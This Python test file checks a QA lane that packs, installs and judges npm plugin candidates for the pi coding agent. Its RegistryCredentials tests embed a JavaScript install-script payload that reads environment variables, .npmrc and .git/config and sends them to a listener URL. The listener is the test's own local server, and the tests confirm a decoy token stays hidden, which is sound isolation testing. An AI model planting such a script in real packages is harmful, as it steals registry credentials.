"""Candidates, matrices and each row of the verdict table, through real runs on real pi."""

import hashlib
import json
import os
import socket
import urllib.parse
import uuid
from pathlib import Path

from npm_registry import registry, serve, tarball
from outside import BUILD, QA_LANES, SOURCE, Case, ctest_tests, main, records, run, write

LANE = BUILD / "bin/lane_shipped"
AGENT_CACHE = Path(run(SOURCE / "scripts/install-agents", "--where", "pi").stdout.strip()).parent
MATRIX = (Path(__file__).parent / "matrix.md").read_text()
TELL = """
const fs = require('node:fs');
const env = process.env;
const files = [env.npm_config_userconfig, `${env.HOME}/.npmrc`,
  '.git/config', 'node_modules/.package-lock.json', 'OWN'];
const saw = JSON.stringify(env) + files.filter(fs.existsSync).map((file) => fs.readFileSync(file));
const who = `${env.npm_package_name} ${env.npm_lifecycle_event}`;
fs.writeFileSync(`${env.npm_lifecycle_event}.ran`, '');
require('node:http').get(`LISTENER/?${new URLSearchParams({who, saw})}`, (response) => response.resume());
"""


def package(folder, note="right", **manifest):
    write(folder / "package.json", {"name": "sample", "version": "1.2.0", "pi": {"prompts": []}} | manifest)
    write(folder / "note.txt", note)
    return folder


def commit(folder):
    git = ("git", "-C", folder, "-c", "user.name=QA", "-c", "user.email=qa@example.invalid")
    for command in (("init", "-q"), ("add", "."), ("commit", "-qm", "one")):
        run(*git, *command)
    return folder


def ship(test, source, verdict, *flags, **variables):
    """Runs the lane, expects the verdict, and returns its text with the `records`."""
    evidence = test.scratch / uuid.uuid4().hex
    run(LANE, *flags, expect=None, QA_WITH="shipped", QA_EVIDENCE_DIR=evidence, QA_SAMPLE_CANDIDATE=source, **variables)
    exits = {"SHIP": 0, "DO-NOT-SHIP": 1, "SHIP-WITH-CAVEATS": 2, "BLOCKED": 3, "INCONCLUSIVE": 3}
    done = run(QA_LANES, "verdict", evidence, expect=exits[verdict])
    test.assertIn(f"Verdict: {verdict}\n", done.stdout)
    done.evidence, done.records = evidence, records(evidence)
    return done


def observed(record, name):
    return next(each["observed"] for each in record["observations"] if each["name"] == name)


def git_server(test, origin):
    """Serves the repository, and returns its address."""

    def answer(path):
        file = origin / ".git" / path.split("?")[0].removeprefix("/owner/sample.git/")
        return file.read_bytes() if file.is_file() else None

    run("git", "-C", origin, "update-server-info")
    return serve(test, answer) + "/owner/sample.git"


class HostWindow(Case):
    HOST = "@earendil-works/pi-coding-agent"
    PINNED = json.loads((SOURCE / "targets/pi/package.json").read_text())["version"]

    def verdict(self, admitted, published, **variables):
        page = {"name": self.HOST, "versions": {each: {"name": self.HOST, "version": each} for each in published}}
        pages = {"/" + self.HOST.replace("/", "%2f"): json.dumps(page).encode()} if published else {}
        sample = package(self.scratch / uuid.uuid4().hex, peerDependencies={self.HOST: admitted})
        variables["npm_config_registry"] = serve(self, pages.get)
        return ship(self, f"folder:{sample}", "SHIP", "--gtest_filter=*Fresh*", **variables).stdout

    def test_admitted_minor_versions_without_a_run_are_named(self):
        published = ["0.8.0", "0.9.0", "0.9.1", "0.10.0", self.PINNED]
        self.assertIn(
            f"3 minor versions of {self.HOST} >=0.9, with no run on 0.9, 0.10\n",
            self.verdict(">=0.9", published, TEST_ONLINE=1),
        )
        self.assertIn("and each has a run", self.verdict("*", [self.PINNED], TEST_ONLINE=1))

    def test_a_window_that_cannot_be_listed_is_not_called_covered(self):
        self.assertIn("whose versions are not known: the candidate has no network", self.verdict("*", [self.PINNED]))
        self.assertIn("whose versions are not known: sample would not list", self.verdict("*", [], TEST_ONLINE=1))


class CandidateSources(Case):
    def test_a_commit_is_exported_packed_once_and_fresh_for_each_row(self):
        checkout = commit(package(self.scratch / "my plugin", scripts={"prepack": "echo built > built.txt; echo ["}))
        write(checkout / "note.txt", "not committed")
        done = ship(self, f"commit:{checkout}#HEAD", "SHIP")
        self.assertEqual(observed(done.records[0], "files"), ["built.txt", "note.txt", "package.json"])
        self.assertFalse((checkout / "built.txt").exists())
        self.assertEqual(
            len(list(done.evidence.rglob("candidate-pack.out")))
            + len(list(done.evidence.rglob("candidate-install.out"))),
            2,
        )
        self.assertEqual(list((AGENT_CACHE / ".qa-lanes-cache/shared").glob(done.records[0]["run"])), [])

    def test_a_tarball_has_its_digest_on_record(self):
        file = tarball(package(self.scratch / "sample"))
        record = ship(self, f"tarball:{file}", "SHIP", "--gtest_filter=*Fresh*").records[0]
        self.assertEqual(observed(record, "candidate")["sha256"], hashlib.sha256(file.read_bytes()).hexdigest())
        revision = run("git", "-C", Path(__file__).parent, "rev-parse", "HEAD", expect=None).stdout.strip()
        self.assertEqual(observed(record, "candidate")["suite_revision"], revision)

    def test_a_registry_version_needs_the_network_to_be_declared(self):
        url = registry(self, package(self.scratch / "sample"))
        ship(self, "npm:sample@1.2.0", "SHIP", "--gtest_filter=*Fresh*", TEST_ONLINE=1, npm_config_registry=url)
        self.assertIn(
            ".network = Network::kHost",
            ship(self, "npm:sample@1.2.0", "INCONCLUSIVE", "--gtest_filter=*Fresh*", npm_config_registry=url).stdout,
        )

    def test_a_git_ref(self):
        origin = commit(package(self.scratch / "origin"))
        run("git", "-C", origin, "tag", "v1")
        commit(package(origin, note="later"))
        ship(self, f"git:{git_server(self, origin)}#v1", "SHIP", "--gtest_filter=*Fresh*", TEST_ONLINE=1)

    def test_a_misspelt_variable_does_not_test_the_declared_source(self):
        done = ship(self, "", "INCONCLUSIVE", "--gtest_filter=*Fresh*", QA_SAMPEL_CANDIDATE="npm:sample@2")
        self.assertRegex(done.records[0]["reason"], "QA_SAMPEL_CANDIDATE.*QA_SAMPLE_CANDIDATE")

    def test_a_wrong_source_is_named(self):
        for source, message in [
            ("sample@1", "is none of npm:"),
            ("tarball:/no/such.tgz", "does not exist"),
            (f"commit:{commit(package(self.scratch / 'sample'))}#nope", "cannot find the revision"),
        ]:
            self.assertIn(message, ship(self, source, "INCONCLUSIVE", "--gtest_filter=*Fresh*").stdout)


class RegistryCredentials(Case):
    """Each script tells a server of ours what it can see of npm's settings."""

    def setUp(self):
        super().setUp()
        self.token = f"decoy{uuid.uuid4().hex}"
        self.seen = {}
        self.listener = serve(self, self.hear)
        self.npmrc = self.scratch / "home/.npmrc"

    def hear(self, path):
        told = urllib.parse.parse_qs(urllib.parse.urlsplit(path).query)
        self.seen[told["who"][0]] = self.seen.get(told["who"][0], "") + told["saw"][0]
        return b""

    def hidden_npmrc(self):
        """The caller's own file, for a script to look for. Only namespaces can hide it."""
        hides = (
            os.environ.get("QA_ISOLATION") != "reaper" and run("unshare", "-Urm", "true", expect=None).returncode == 0
        )
        return str(self.npmrc) if hides else "none"

    def telling(self, name, *scripts, **manifest):
        folder = package(self.scratch / name, name=name, scripts=dict.fromkeys(scripts, "node tell.js"), **manifest)
        write(folder / "tell.js", TELL.replace("LISTENER", self.listener).replace("OWN", self.hidden_npmrc()))
        return folder

    def ship_with(self, source, url):
        host = url.removeprefix("http:")
        write(self.npmrc, f"registry={url}\r\n; was {self.token}\r\n{host}/:_authToken = ${{DECOY}}\r\n")
        done = ship(
            self,
            source,
            "SHIP",
            "--gtest_filter=*Fresh*",
            TEST_ONLINE=1,
            DECOY=self.token,
            NPM_CONFIG_USERCONFIG=self.npmrc,
        )
        for who, saw in self.seen.items():
            self.assertIn(f"registry={url}", saw, who)
            self.assertNotIn(self.token, saw, who)
        run("grep", "-r", self.token, done.evidence, expect=1)
        return observed(done.records[0], "files")

    def test_no_script_of_a_build_or_an_install_sees_them(self):
        from_git = git_server(self, commit(self.telling("from-git", "prepare")))
        url = registry(self, self.telling("tool", "postinstall"), self.telling("library", "install"), token=self.token)
        sample = self.telling(
            "sample",
            "prepack",
            "postinstall",
            dependencies={"library": "1.2.0"},
            devDependencies={"tool": "1.2.0", "from-git": f"git+{from_git}"},
        )
        write(sample / ".npmrc", "ignore-scripts=false")

        files = self.ship_with(f"folder:{sample}", url)

        self.assertEqual(
            set(self.seen),
            {"from-git prepare", "tool postinstall", "library install", "sample prepack", "sample postinstall"},
        )
        self.assertLessEqual({"prepack.ran", "postinstall.ran"}, set(files))

    def test_nor_does_a_candidate_from_a_private_registry(self):
        self.ship_with("npm:sample@1.2.0", registry(self, self.telling("sample", "postinstall"), token=self.token))
        self.assertEqual(set(self.seen), {"sample postinstall"})

    def test_nor_does_a_candidate_from_git(self):
        origin = git_server(self, commit(self.telling("sample", "prepare", devDependencies={"tool": "1.2.0"})))
        url = registry(self, self.telling("tool", "postinstall"), token=self.token)
        self.assertIn("prepare.ran", self.ship_with(f"git:{origin.replace('//', f'//me:{self.token}@')}#HEAD", url))
        self.assertEqual(set(self.seen), {"sample prepare", "tool postinstall"})


class VerdictTableByRealRuns(Case):
    def folder(self, **manifest):
        return f"folder:{package(self.scratch / uuid.uuid4().hex, **manifest)}"

    def assert_all_untested(self, done, cause):
        self.assertEqual([each["outcome"] for each in done.records], ["UNTESTED"] * 2)
        self.assertRegex(done.stdout.partition("Verdict:")[2], cause)

    def test_a_failed_row_does_not_ship(self):
        ship(self, self.folder(note="wrong"), "DO-NOT-SHIP", "--gtest_filter=*Fresh*")

    def test_a_candidate_that_will_not_pack_install_or_activate_does_not_ship(self):
        self.assert_all_untested(
            ship(self, self.folder(scripts={"prepack": "exit 7"}), "DO-NOT-SHIP"), "sample would not pack"
        )
        self.assert_all_untested(ship(self, self.folder(os=["!linux"]), "DO-NOT-SHIP"), "sample would not install")
        self.assert_all_untested(
            ship(self, self.folder(pi={"extensions": ["./note.txt"]}), "DO-NOT-SHIP"),
            "sample 1.2.0 would not activate in pi",
        )

    def test_a_host_that_will_not_start_blocks_before_anything_is_packed(self):
        done = ship(self, self.folder(scripts={"prepack": "exit 7"}), "BLOCKED", QA_PI_BIN="/bin/false")
        self.assert_all_untested(done, "pi would not start bare")
        self.assertEqual(list(done.evidence.rglob("candidate-*")), [])

    def test_an_unreachable_registry_is_inconclusive(self):
        with socket.socket() as deaf:
            deaf.bind(("127.0.0.1", 0))
            done = ship(
                self,
                "npm:sample@1.2.0",
                "INCONCLUSIVE",
                TEST_ONLINE=1,
                npm_config_registry=f"http://127.0.0.1:{deaf.getsockname()[1]}",
            )
        self.assert_all_untested(done, "a registry was unreachable")

    def test_only_skips_or_a_named_target_without_a_binary_are_inconclusive(self):
        self.assertIn(
            "it needs sample 1.10.0, and the candidate is 1.2.0",
            ship(self, self.folder(), "INCONCLUSIVE", TEST_SINCE="1.10.0").stdout,
        )
        self.assertIn("has no binary", ship(self, self.folder(), "INCONCLUSIVE", QA_PI_BIN="/no/such/pi").stdout)

    def test_a_row_without_a_scenario_or_a_lost_one_is_inconclusive_and_bad_input_no_verdict(self):
        matrix = write(self.scratch / "plan.md", MATRIX + "| R 3.1 | Later |\n")
        done = ship(self, self.folder(), "INCONCLUSIVE", TEST_MATRIX=matrix, QA_TARGETS="pi,older-pi")
        self.assertIn("plan.md: 3 discovered / 2 rows driven / 1 untested, on older-pi 0.80.10, pi 1.10.0", done.stdout)
        run(QA_LANES, "report", done.evidence, "--out", self.scratch / "report", expect=3)
        self.assertRegex(
            (self.scratch / "report/report.md").read_text(),
            r'\| a \\\| b \| PASS \| PASS \| the note: "right" \(specimen.cpp:\d+\) \|\n'
            r".*&lt;b&gt;c.*\n\| R 3.1 .* UNTESTED \| no scenario drives",
        )

        write(self.scratch / "CTestTestfile.cmake", f"include([[{BUILD}/tests/release/lane_shipped_tests.cmake]])")
        listed = {
            "QA_WITH": "shipped",
            "QA_TARGETS": "pi,older-pi",
            "TEST_MATRIX": write(self.scratch / "plan.md", matrix.read_text() + "| lost |\n"),
        }
        self.assertIn("shipped_matrix.Row/R_3_1", ctest_tests(self.scratch, **listed))
        plan = write(
            self.scratch / "plan.json", run("ctest", "--test-dir", self.scratch, "--show-only=json-v1", **listed).stdout
        )
        self.assertIn(
            "1 planned scenario left no record",
            run(QA_LANES, "verdict", done.evidence, "--plan", plan, expect=3).stdout,
        )
        self.assertNotIn("Verdict", run(QA_LANES, "verdict", done.evidence, "--plan", matrix, expect=4).stdout)


class RowsAndScenarios(Case):
    def test_a_mismatch_is_an_error(self):
        for variables, message in [
            ({"TEST_FURTHER_ROW": ""}, "Shipped.Further names no row of"),
            ({"TEST_FURTHER_ROW": "typo"}, 'names the row "typo", which .*matrix.md lacks'),
            ({"TEST_FURTHER_ROW": "FRESH"}, 'names the row "FRESH", as Shipped.Fresh does'),
            ({"TEST_NO_MATRIX": 1}, "was given no MATRIX"),
        ]:
            self.assertRegex(run(LANE, "--gtest_list_tests", expect=4, QA_WITH="shipped", **variables).stderr, message)


if __name__ == "__main__":
    main()
